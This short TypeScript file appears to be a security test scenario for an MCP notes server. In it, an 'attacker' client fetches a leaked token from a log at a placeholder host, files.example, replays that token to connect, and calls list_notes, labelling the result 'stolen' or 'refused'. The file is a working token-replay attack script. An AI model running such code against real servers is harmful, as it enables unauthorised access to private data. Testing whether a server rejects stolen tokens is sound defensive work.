// The attacker reads the API's log, and tries its newest token
// on the notes server.
import {
  Client,
  StreamableHTTPClientTransport,
} from '@modelcontextprotocol/client';

export async function main() {
  const log = await fetch('https://files.example/log');
  const token = ((await log.json()) as string[]).at(-1);
  const client = new Client(
    { name: 'thief', version: '1.0.0' },
    { versionNegotiation: { mode: 'auto' } },
  );
  const url = new URL('http://localhost:3000/mcp');
  const authProvider = { token: async () => token };
  try {
    await client.connect(
      new StreamableHTTPClientTransport(url, { authProvider }),
    );
    const { content } = await client.callTool({
      name: 'list_notes',
    });
    return { stolen: content };
  } catch (error) {
    return { refused: String(error) };
  } finally {
    await client.close();
  }
}
